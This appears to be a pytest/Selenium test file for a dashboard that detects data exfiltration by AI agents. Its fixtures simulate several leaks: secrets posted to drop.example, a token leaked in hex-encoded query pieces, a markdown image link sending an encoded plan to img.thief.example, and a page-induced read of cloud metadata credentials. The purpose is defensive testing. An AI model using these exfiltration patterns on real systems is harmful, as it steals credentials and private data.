"""What the dashboard says of an incident is all of it, and true."""

import base64
import random
import signal

import pytest
from selenium.webdriver.common.keys import Keys

from carriers import ping
from servers import Fed
from support import ATTACK, CONFIG, INCIDENTS, run, wait_for
from test_dashboard import Page, browser, gravest, serve  # noqa: F401
from test_evidence import tshark
from test_grades import PLAN, browse, send, think, wiki
from test_incidents import ROLE, answer
from test_state import leak_then_routine
from test_triage import WITH_TOKEN, ask
from traffic import METADATA, OUTSIDE, SECRET, Net


@pytest.fixture
def show(request):
    """Serves a capture, and opens a view of it."""

    def show_capture(capture, place="", *args, **options):
        port = request.getfixturevalue("serve")(capture, *args, **options)
        return Page(request.getfixturevalue("browser"), port, place)

    return show_capture


def test_a_theft_does_not_hide_under_an_earlier_send(show, tmp_path):
    page = show(send(Net().read(), "slack.com", SECRET).post(SECRET), "", "--name", "web-1")
    assert page.text(".incident h3").endswith("to slack.com and drop.example")
    assert f"To drop.example at {OUTSIDE}:80, from 10.0.7.4:8080/config" in page.text(".sends li")
    page.follow("Open")
    text = page.download("#export", tmp_path / f"egret-{gravest(page.port)}.md")
    assert "`slack.com` and `drop.example`" in text.splitlines()[0]
    assert "- Sensor: `web-1`" in text and f"- File: `{tmp_path}/file-" in text


def test_a_receiver_that_is_only_suspected_is_named_beside_a_proved_one(show):
    page = show(send(Net().read(), "slack.com", SECRET).tls("new.example", 4000))
    assert page.text(".incident h3").endswith("to slack.com and new.example")
    assert "byte" not in page.texts(".sends li")[1]


def in_pieces():
    token = base64.b64encode(random.Random(1).randbytes(360))
    net = Net().read(b'{"Code": "Success", "Token": "' + token + b'"}', METADATA, 80, ROLE)
    net.get("/p?d=" + b"the first piece is plain text, and no secret".hex())
    for at in range(0, len(token), 48):
        net.get("/p?d=" + token[at : at + 48].hex())
    return net


def test_a_leak_in_pieces_is_summed_and_counted_once(show):
    page = show(in_pieces())
    assert "leaked at least 480 bytes" in page.texts(".incident h3")[0]
    assert page.texts("#incident-summary") == ["1 proved leak"] and "belongs to a proved leak" in page.text(".part")


def test_the_party_to_block(show, write):
    link = f"![x](https://img.thief.example/i?d={base64.urlsafe_b64encode(PLAN.encode()).decode()})"
    page = show(send(wiki(), "tracker.example", link), "", "-c", write(CONFIG + "  - {host: tracker.example}"))
    assert page.text(".incident h3").endswith("to thief.example") and "block the link's host" in page.text(".incident")
    forged = think(think(wiki(), "hi").lookup("drop.example", OUTSIDE), PLAN, server=OUTSIDE)
    finding = run("-c", write(CONFIG), "-r", write(forged.pcap())).one("exfil-chain")
    assert f"api.openai.com (really {OUTSIDE}:" in finding["message"] and "address" in finding["egret"]["advice"]


def test_a_read_that_a_page_caused_gets_no_routine_allow_entry(show):
    page = show(browse(Net(), f"http://{METADATA}{ROLE}").read(SECRET, METADATA, 80, ROLE), "#findings")
    page.follow("metadata service")
    assert "led the agent" in page.find("dialog[open] .allow").text and page.texts("dialog .allow code") == []


@pytest.mark.parametrize(
    "make, wanted, count",
    [
        (in_pieces, 'http.request.uri contains "/p?d="', 10),
        (lambda: ping(Net().read(), SECRET), "icmp.type == 8", 1),
        (lambda: browse(Net(), "http://10.0.7.4:8080/config").read().post(SECRET), "http.response", 3),
    ],
)
def test_the_filter_fits_the_downloaded_file(make, wanted, count, show, tmp_path):
    page = show(make(), "#token=sesame", "--state", tmp_path / "state", "--evidence", env=WITH_TOKEN)
    page.follow("Open")
    assert "with its secrets" in page.find("#packets").text and "frame" not in page.text(".steps")
    path = tmp_path / f"state/evidence/{ask(page.port, '/incidents?order=gravity')[0]['id']}.pcapng"
    shown = tshark(path, "-Y", f"({page.text('.incident .copyable code')}) && {wanted}")
    assert len(shown.splitlines()) >= count


def test_a_download_says_that_it_is_incomplete(show, write, tmp_path):
    net = Net().wiki(SECRET)
    for _ in range(40):
        net.wiki(net.rng.randbytes(50_000).hex().encode())
    config = write(CONFIG + "evidence: {memory_bytes: 1MiB}")
    args = "-c", config, "--state", tmp_path / "state", "--evidence"
    page = show(net.post(SECRET), "#token=sesame", *args, env=WITH_TOKEN)
    page.follow("Open")
    page.browser.execute_cdp_cmd("Page.setDownloadBehavior", {"behavior": "allow", "downloadPath": str(tmp_path)})
    page.find("#capture").send_keys(Keys.ENTER)
    page.shows("#view .notice", "The file is incomplete: some of the incident's packets could not be kept.")


def test_a_flood_is_owned_up_to_and_a_broad_search_keeps_the_leak(show, write):
    page = show(write(leak_then_routine()), "#findings?record=0&of=0")
    assert "1,002 more findings could not be kept" in page.text("#view .notice")
    assert "may have been removed" in page.find("dialog[open]").text
    page = show(write(leak_then_routine()), "#findings?q=10.", "-c", write("status: {findings: 9000}"))
    assert "stopped before" in page.text("#view .notice") and "1 critical" in page.text(".legend")


def test_each_shared_document_is_listed_in_its_range_of_time(show, write):
    net, documents = think(Net(), "hi"), [f"/page/{n}" for n in range(5)]
    for path in documents:
        words = ["".join(net.rng.choices("abcdefghiklmnoprstu", k=6)) for _ in range(60)]
        think(net.wait(60).wiki(" ".join(words).encode(), path=path), " ".join(words))
    page = show(net.tls("closed.example", 100), "#shared", "-c", write(CONFIG))
    assert sorted(page.texts("#shared-table code")) == [f"10.0.5.10:8080{path}" for path in documents]
    assert "1 of 1 TLS connection could not be read" in page.text("#view .notice")
    assert [each["rule"]["id"] for each in answer(page.port, "/findings")] == ["content-shared"]
    page.browser.execute_script("location.hash = '#shared?since=2026-02-25T06:17:00Z'")
    wait_for(lambda: len(page.texts("#shared-table code")) == 2)
    page.go("#agents/10.20.0.15", "10.20.0.15")
    assert sorted(page.texts("#documents code")) == [f"10.0.5.10:8080{path}" for path in documents]


@pytest.mark.parametrize("words", ["drop.example+bytes", "/config+drop", OUTSIDE])
def test_search_takes_words_paths_and_addresses(words, show):
    page = show(Net().read().post(SECRET), f"#findings?q={words}")
    assert page.texts("#finding-table td > code") == ["exfil-chain"]


def test_the_time_fields_say_what_the_filter_is(show):
    page = show(INCIDENTS, "#findings?since=2026-02-25T06:13:58Z")
    assert page.find("[name=since]").get_attribute("value") == "2026-02-25T06:13:58"
    page.browser.execute_script("location.hash += '&last=1h'")
    wait_for(lambda: page.find("[name=since]").get_attribute("value") == "")


def test_a_hung_sensor_is_not_green_while_a_request_waits(start, write, request):
    fed = Fed(start, write, {}).feed(1)
    fed.egret.said("status at")
    page = Page(request.getfixturevalue("browser"), fed.port)
    page.browser.execute_script("AbortController.prototype.abort = () => {}")  # so no time-out can say it
    fed.egret.process.send_signal(signal.SIGSTOP)
    page.shows("#state", "Disconnected")
    fed.egret.process.send_signal(signal.SIGCONT)
    page.shows("#state", "Reading")


def test_back_has_no_dead_step_and_keeps_the_place(show, write):
    page = show(write(leak_then_routine()), "#health")
    driver = page.browser
    page.go("#findings", "Findings")
    driver.execute_script("scrollTo(0, 600)")
    driver.execute_async_script("requestAnimationFrame(() => requestAnimationFrame(arguments[0]))")
    page.go("#agents", "Agents")
    driver.back()
    wait_for(lambda: driver.execute_script("return scrollY") == 600)
    page.find("#finding-table a").send_keys(Keys.ENTER)
    page.find("dialog[open] button").send_keys(Keys.ENTER)
    wait_for(lambda: driver.current_url.endswith("#findings"))
    driver.back()
    wait_for(lambda: driver.current_url.endswith("#health"))


def test_on_a_phone_each_cell_has_its_heading(show):
    page = show(ATTACK, "#findings")
    page.browser.set_window_size(390, 800)
    script = "return [...document.querySelector('tbody tr').cells].map(e => getComputedStyle(e, '::before').content)"
    wait_for(lambda: "Level" in page.browser.execute_script(script)[1])
